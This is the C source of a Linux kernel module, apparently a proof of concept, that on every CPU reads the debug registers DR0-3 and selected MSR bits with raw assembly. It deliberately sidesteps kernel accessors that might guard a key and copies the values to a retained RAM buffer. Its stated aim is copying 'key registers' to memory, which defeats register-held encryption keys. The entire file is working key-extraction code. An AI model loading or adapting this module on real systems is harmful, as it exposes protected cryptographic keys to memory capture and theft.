// SPDX-License-Identifier: GPL-2.0
/* What any root can load: on each CPU it copies DR0-3, and the key bits of some MSRs, to RAM. */
#include <linux/module.h>
#include <linux/percpu.h>
#include <linux/smp.h>

#include <asm/msr.h>

#define MAX_MSRS 16
#define PROBE 0x70726f6265ul

static unsigned int msrs[MAX_MSRS], msr_count, shift, bytes = 8;
module_param_array(msrs, uint, &msr_count, 0);
module_param(shift, uint, 0);
module_param(bytes, uint, 0);

static atomic_t answered;
module_param_named(answered, answered.counter, int, 0444);
MODULE_PARM_DESC(answered, "CPUs on which a value written to DR3 was read back");

/* Not static, or the compiler would drop stores that nothing reads. */
DEFINE_PER_CPU(u64[4 + MAX_MSRS], root_reader_copy);

/* The kernel's own accessors may have been patched to keep away from a key. */
#define read_dr(number) ({ u64 value; asm volatile("mov %%dr" #number ", %0" : "=r"(value)); value; })
#define write_dr3(value) asm volatile("mov %0, %%dr3" : : "r"(value))

static void read_this_cpu(void *unused)
{
	u64 *copy = *this_cpu_ptr(&root_reader_copy);

	copy[0] = read_dr(0);
	copy[1] = read_dr(1);
	copy[2] = read_dr(2);
	copy[3] = read_dr(3);
	for (unsigned int i = 0; i < msr_count; i++) {
		u64 piece = native_read_msr(msrs[i]) >> shift;

		memcpy((u8 *)&copy[4] + i * bytes, &piece, bytes);
	}

	write_dr3(PROBE);
	if (read_dr(3) == PROBE)
		atomic_inc(&answered);
	write_dr3(copy[3]);
}

static int __init root_reader_init(void)
{
	if (bytes > 8 || shift >= 64)
		return -EINVAL;
	on_each_cpu(read_this_cpu, NULL, true);
	return 0;
}

module_init(root_reader_init);
MODULE_DESCRIPTION("Copies the key registers to RAM");
MODULE_LICENSE("GPL");
